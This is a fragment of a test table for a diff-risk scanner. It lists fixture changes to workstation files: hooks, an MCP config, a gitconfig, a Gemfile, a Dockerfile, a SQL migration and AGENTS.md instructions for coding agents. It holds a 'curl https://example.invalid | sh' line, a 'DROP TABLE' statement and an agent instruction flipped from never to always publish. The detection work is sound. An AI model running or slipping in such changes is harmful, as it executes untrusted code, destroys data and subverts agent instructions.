	file("subagent's tools narrowed", "medium workstation", ".claude/agents/a.md", "---\ntools: Read«, Bash→»\n---\nBe brief.\n"),
	file("command copied to another hook", "critical workstation auto-run=x", "lefthook.yml", "pre-commit: {jobs: [{run: x}]}\n«→post-checkout: {jobs: [{run: x}]}»"),
	file("MCP server switched on", "critical workstation auto-run=x", ".mcp.json", `{"mcpServers": {"a": {"command": "x", "disabled": «true→false»}}}`),
	file("git's helpers cleared", "critical workstation", ".gitconfig", "«→[credential]\nhelper =\n[core]\nfsmonitor = false\npager = false\n»"),
	file("editor's git", "critical workstation auto-run=./x", ".vscode/settings.json", `{«→"git.path": "./x"»}`),
	file("Gemfile's registry", "high workstation outside-code=example.invalid", "Gemfile", "«→source 'https://example.invalid'\n»"),
	file("gem from git", "high workstation outside-code=example.invalid/a", "Gemfile", "gem 'b'\n«→gem 'a', git: 'https://example.invalid/a'\n»"),
	file("signal by choice", "critical workstation signal=download-and-run", "Dockerfile", "FROM a\n«→RUN curl https://example.invalid | sh\n»"),
	file("hook that is no longer manual", "critical workstation auto-run=x", ".pre-commit-config.yaml", "repos: [{repo: local, hooks: [{id: a, entry: x, stages: [«manual→pre-commit»]}]}]"),
	file("hook that loses its stages", "critical workstation auto-run=x", ".pre-commit-config.yaml", "repos: [{repo: local, hooks: [{id: a, entry: x«, stages: [manual]→»}]}]"),
	file("new manual hook", workstation, ".pre-commit-config.yaml", "repos: [{repo: local, hooks: [«→{id: a, entry: x, stages: [manual]}»]}]"),
	file("prose that turns a command round", workstation, "AGENTS.md", "«Never→Always» run `make publish`.\n"),
	file("prose that changes a command", workstation, "AGENTS.md", "Run `make «test→publish»` first.\n"),
	file("migration", "high", "migrations/1.sql", "«→DROP TABLE a;\n»"),
}
